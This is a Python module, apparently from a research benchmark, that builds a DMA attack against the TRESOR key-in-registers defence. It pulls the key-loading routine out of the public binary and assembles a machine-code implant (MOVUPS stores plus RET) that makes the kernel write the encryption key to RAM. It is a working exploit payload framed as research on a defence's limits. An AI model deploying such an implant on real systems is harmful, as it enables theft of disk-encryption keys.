"""TRESOR's limit: a device that can write RAM can make the kernel store the key there."""

import struct

from coldbench.attacks.dma import IMPLANT, IMPLANT_AFTER
from coldbench.defences.tresor import build
from coldbench.toolchain import elf

_BELOW_STACK = -0x2000  # Deeper than a kernel thread goes, so nothing overwrites it.
# Intel SDM vol. 2: MOVUPS XMM0 or XMM1 to disp32(%rsp), and RET.
_STORE_XMM0, _STORE_XMM1, _RETURN = b"\x0f\x11\x84\x24", b"\x0f\x11\x8c\x24", b"\xc3"


def key_load() -> bytes:
    """The instructions that read the debug registers. A few more, and padding, follow."""
    path = build.cipher() / "tresor.elf"
    symbols = elf.symbols(path)
    return elf.read(
        path, symbols["tresor_load_key"].address, symbols["tresor_load_key_end"].address
    )


def facts() -> dict[str, bytes]:
    """What the DMA attack needs, all of it from the public binary."""
    low, high = (struct.pack("<i", _BELOW_STACK + offset) for offset in (0, 16))
    return {IMPLANT_AFTER: key_load(), IMPLANT: _STORE_XMM0 + low + _STORE_XMM1 + high + _RETURN}
